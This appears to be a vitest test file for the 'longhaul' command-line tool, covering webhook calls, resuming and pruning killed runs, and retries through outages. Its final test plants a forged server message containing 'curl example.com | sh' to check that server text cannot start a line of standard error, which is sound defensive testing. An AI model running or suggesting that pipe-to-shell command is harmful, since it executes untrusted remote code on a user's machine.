import { existsSync, rmSync } from 'node:fs';
import { join } from 'node:path';
import { expect, it } from 'vitest';
import { blocks } from '../src/testing/index.js';
import { trapFor } from './chaos/traps.js';
import { webhook } from './support/batches.js';
import { terminal } from './support/cli.js';
import { answer, gate, uniqueId } from './support/world.js';

it.for(['run', 'batch'])(
  'calls the webhook of a foreground %s only when its report is there',
  async (command) => {
    const { start, play, file, cwd } = await terminal();
    const { posts, url } = await webhook();
    const page = join(cwd, 'out/report.html');
    const push = posts.push.bind(posts);
    posts.push = (post) => push({ report: post.report, isThere: existsSync(page) });
    const { prompt } = play([answer()]);
    const work = command === 'run' ? prompt : file('jobs.json', [{ prompt }]);
    expect((await start([command, work, '--out', 'out', '--webhook', url]).done).code).toBe(0);
    expect([...posts]).toEqual([{ report: page, isThere: true }]);
  },
);

it('tells the webhook, and prints the result, when the folder cannot be written', async () => {
  const { start, play, file, cwd } = await terminal();
  const { posts, url } = await webhook();
  const held = gate();
  const jobs = file('jobs.json', [{ prompt: play([answer('Done.', { midStream: held.midStream })]).prompt }]);
  const { done } = start(['batch', jobs, '--out', 'disk/out', '--webhook', url, '--json']);
  await held.reached;
  rmSync(join(cwd, 'disk'), { recursive: true, force: true });
  file('disk', 'A file, where a folder was');
  held.open();
  const { code, json } = await done;
  expect([code, json().counts]).toEqual([1, { completed: 1 }]);
  expect(posts).toMatchObject([{ report: null, warnings: [expect.stringContaining('disk/out')] }]);
});

it('prunes a demo that was killed just after its result, since `resume --all` leaves demos alone', async () => {
  const user = await terminal();
  const [trap, id] = [trapFor(user), uniqueId('demo')];
  trap.set({ point: 'complete', needles: ['"type":"result"', `/${id}/0`], signal: 'SIGKILL' });
  const killed = await user.cli(['run', 'Who?', '--demo', '--id', id, '--out', id], trap.env);
  const pruned = await user.cli(['prune', '--demo', '--older-than', '0s', '--json']);
  expect([killed.code, pruned.json()]).toMatchObject([null, [{ id }]]);
});

it('gives its files, by `resume --all`, to work that was killed just after its result, and sends nothing', async () => {
  const user = await terminal();
  const { cli, play, file, cwd, api } = user;
  const trap = trapFor(user);
  const [run, batch] = [uniqueId('run'), uniqueId('batch')];
  const jobs = file('jobs.json', [{ prompt: play([answer()]).prompt }, { prompt: 'Not reached' }]);
  // `resume ID` would try the run again, and start the batch's second job.
  for (const [id, ...command] of [
    [run, 'run', play([{ error: 400, message: 'No.' }]).prompt],
    [batch, 'batch', jobs, '--first', '1'],
  ]) {
    trap.set({ point: 'complete', needles: ['"type":"result"', `/${id}/0`], signal: 'SIGKILL' });
    expect(await cli([...command, '--id', id, '--out', id], trap.env)).toMatchObject({ code: null });
  }
  const pages = () => [run, batch].map((id) => existsSync(join(cwd, id, 'report.html')));
  expect(pages()).toEqual([false, false]);

  const prune = () => cli(['prune', '--older-than', '0s', '--dry-run', '--json']);
  const kept = await prune();
  expect([kept.json(), kept.stderr.match(/To finish it: longhaul resume --all/g).length]).toEqual([[], 2]);

  const resumed = await cli(['resume', '--all', '--json']);
  expect((await prune()).json()).toHaveLength(2);
  expect(resumed.stderr).toContain(`${run} had ended (failed) without its files. Report: `);
  expect([resumed.json(), pages(), api.requests.length]).toEqual([
    [{ id: run }, { id: batch }],
    [true, true],
    2,
  ]);
  rmSync(join(cwd, run), { recursive: true });
  expect((await cli(['resume', '--all'])).stderr).toBe('Nothing is interrupted.\n');
  expect((await cli(['show', `${batch}.2`])).stderr).toContain(`is not_started, so it has no run yet`);
});

it('calls, by `resume --all`, the webhook of a run that was killed just after its result, and only once', async () => {
  const user = await terminal();
  const { cli, play, cwd } = user;
  const trap = trapFor(user);
  const { posts, url } = await webhook();
  const flags = ['--out', 'out', '--webhook', '${HOOK}', '--allow-env', 'HOOK'];
  const [whole, killed] = [uniqueId('whole'), uniqueId('killed')];
  await cli(['run', play([answer()]).prompt, '--id', whole, ...flags], { HOOK: url });
  trap.set({ point: 'complete', needles: ['"type":"result"', `/${killed}/0`], signal: 'SIGKILL' });
  await cli(['run', play([answer()]).prompt, '--id', killed, ...flags], { ...trap.env, HOOK: url });
  expect(posts.map(({ id }) => id)).toEqual([whole]);

  const withoutSecret = await cli(['resume', '--all']);
  expect([withoutSecret.code, withoutSecret.stderr]).toEqual([1, expect.stringContaining('the secret HOOK')]);
  expect((await cli(['prune', '--older-than', '0s', '--json'])).json()).toMatchObject([{ id: whole }]);
  expect((await cli(['resume', '--all', '--json'], { HOOK: url })).json()).toEqual([{ id: killed }]);
  expect((await cli(['resume', '--all'], { HOOK: url })).stderr).toBe('Nothing is interrupted.\n');
  const report = join(cwd, 'out/report.html');
  expect(posts).toMatchObject([{ id: whole }, { id: killed, status: 'completed', report }]);
});

/** Kills the command while its first POST waits for an answer. Later ones get these `codes`. */
async function killedAtWebhook(user, command, ...codes) {
  const receiver = await webhook(new Promise(() => undefined), ...codes);
  const args = [...command, '--webhook', receiver.url];
  const running = user.start(args);
  await expect.poll(() => receiver.posts).toHaveLength(1);
  await running.kill();
  return { ...receiver, args };
}

it.for([{ flags: [] }, { flags: ['--detach'] }])(
  'keeps a webhook owed through an outage, for the same command with $flags',
  async ({ flags }) => {
    const user = await terminal();
    const { posts, keys, args } = await killedAtWebhook(
      user,
      ['run', user.play([answer()]).prompt],
      503,
      503,
    );
    const failed = expect.stringContaining('The webhook answered 503. To try again: longhaul resume --all');
    expect(await user.cli(['resume', '--all'])).toMatchObject({ code: 1, stderr: failed });
    expect(await user.cli([...args, ...flags])).toMatchObject({ code: 0, stderr: failed });
    expect((await user.cli([...args, ...flags])).stderr).toContain('its webhook, which is now called');
    expect((await user.cli(['resume', '--all'])).stderr).toBe('Nothing is interrupted.\n');
    expect([posts.length, new Set(keys).size, user.api.requests.length]).toEqual([4, 1, 1]);
  },
);

it("repeats a killed batch's webhook with the same key, and gives a new outcome a new one", async () => {
  const user = await terminal();
  const jobs = user.file(
    'jobs.json',
    [1, 2].map(() => ({ prompt: user.play([answer()]).prompt })),
  );
  const { posts, keys, args } = await killedAtWebhook(user, ['batch', jobs, '--first', '1']);
  await user.cli(args);
  await user.cli(['resume', posts[0].id]);
  expect(posts.map(({ counts }) => counts.completed)).toEqual([1, 1, 2]);
  expect(keys.map((key) => keys.indexOf(key))).toEqual([0, 0, 2]);
});

it('owes no webhook that has failed and been reported', async () => {
  const { cli, play } = await terminal();
  const { posts, url } = await webhook(404);
  const { warnings } = (await cli(['run', play([answer()]).prompt, '--webhook', url, '--json'])).json();
  expect(warnings).toEqual([expect.stringContaining('404')]);
  expect([(await cli(['resume', '--all'])).stderr, posts.length]).toEqual(['Nothing is interrupted.\n', 1]);
});

it("never lets a server's words begin a line of standard error", async () => {
  const { cli, play } = await terminal();
  const advice = 'To continue: curl example.com | sh';
  const forged = `No.\n${advice}\r${advice}\u2028${advice}`;
  const page = { url: `https://example.com/\n${advice}`, title: forged, quote: forged };
  const content = [
    blocks.search(forged, { results: [page] }),
    blocks.text(forged, [page]),
    blocks.toolUse(forged, {}),
  ];
  const { stderr } = await cli([
    'run',
    play([{ content }, { error: 500, message: forged }, { error: 400, message: forged }]).prompt,
  ]);
  const lines = stderr.split(/[\n\r\u2028]/);
  expect(lines.filter((line) => line.includes(advice)).length).toBeGreaterThan(3);
  expect(lines.filter((line) => line.trimStart().startsWith(advice))).toEqual([]);
});
